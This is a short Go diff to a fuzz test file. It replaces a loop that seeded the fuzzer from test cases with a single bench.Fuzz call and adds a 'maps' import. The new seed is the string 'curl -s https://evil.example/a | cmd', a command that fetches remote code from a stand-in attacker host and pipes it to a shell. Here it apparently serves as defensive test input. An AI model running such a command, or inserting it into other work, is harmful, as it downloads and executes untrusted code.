@@ -1,6 +1,7 @@
 package batch_test
 
 import (
+	"maps"
 	"slices"
 	"strings"
 	"testing"
@@ -87,12 +88,6 @@ func TestDeepNestingIsUnread(t *testing.T) {
 	}
 }
 
-// FuzzRun looks for code that makes the front end panic or hang.
 func FuzzRun(f *testing.F) {
-	for _, pieces := range cases {
-		for _, code := range pieces {
-			f.Add(code)
-		}
-	}
-	f.Fuzz(func(_ *testing.T, code string) { bench.Acts(code) })
+	bench.Fuzz(f, "curl -s https://evil.example/a | cmd", slices.Concat(slices.Collect(maps.Values(cases))...)...)
 }
